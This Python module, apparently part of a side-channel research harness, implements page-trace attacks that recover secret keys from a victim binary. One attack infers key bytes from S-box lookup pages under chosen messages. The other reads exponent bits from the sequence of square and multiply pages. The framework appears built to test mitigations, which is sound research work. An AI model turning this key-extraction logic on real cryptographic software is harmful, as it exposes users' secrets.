"""Recovers keys from the sequence of pages. The attacker has the binary, and picks messages."""

import itertools
from collections.abc import Callable, Sequence

from seqct.attacks.model import SECRET_BYTES
from seqct.harness.binary.elf import Elf, Symbol
from seqct.mitigations.pages.layout import PAGE

# Runs the victim on each message, and gives the address of each page that each run moved to.
Oracle = Callable[[Sequence[bytes]], list[list[int]]]


def from_table(elf: Elf, pages_for: Oracle) -> bytes:
    """Keeps, for each key byte, the values that predict the page of its lookup in every run."""
    table = _named(elf, "sbox")
    page_of = [_page(table.address + index) for index in range(256)]
    # These tell every two key bytes apart, wherever a boundary falls at an odd index.
    messages = range(256)
    pages = set(page_of)
    traces = pages_for([bytes([each]) * SECRET_BYTES for each in messages])
    lookups = [[page for page in trace if page in pages] for trace in traces]
    patterns = {tuple(page_of[key ^ each] for each in messages): key for key in range(256)}
    seen = itertools.islice(zip(*lookups, strict=False), SECRET_BYTES)
    return bytes(patterns.get(each, 0) for each in seen).ljust(SECRET_BYTES, b"\0")


def from_exponentiation(elf: Elf, pages_for: Oracle) -> bytes:
    """A squaring starts each bit, and the bit is set if a multiplication comes before the next."""
    square, multiply = (_page(_named(elf, name).address) for name in ("square", "multiply"))
    bits: list[int] = []
    for page in pages_for([bytes(SECRET_BYTES)])[0]:
        if page == square:
            bits.append(0)
        elif page == multiply and bits:
            bits[-1] = 1
    digits = "".join(map(str, bits)).ljust(8 * SECRET_BYTES, "0")
    return int(digits[: 8 * SECRET_BYTES], 2).to_bytes(SECRET_BYTES)


def _named(elf: Elf, name: str) -> Symbol:
    """The hardened copy where there is one, so that the attacker watches what really runs."""
    copies = (s for s in elf.symbols if s.name.startswith("seqct_") and f"_{name}" in s.name)
    return next(copies, None) or elf.symbol(name)


def _page(address: int) -> int:
    return address - address % PAGE
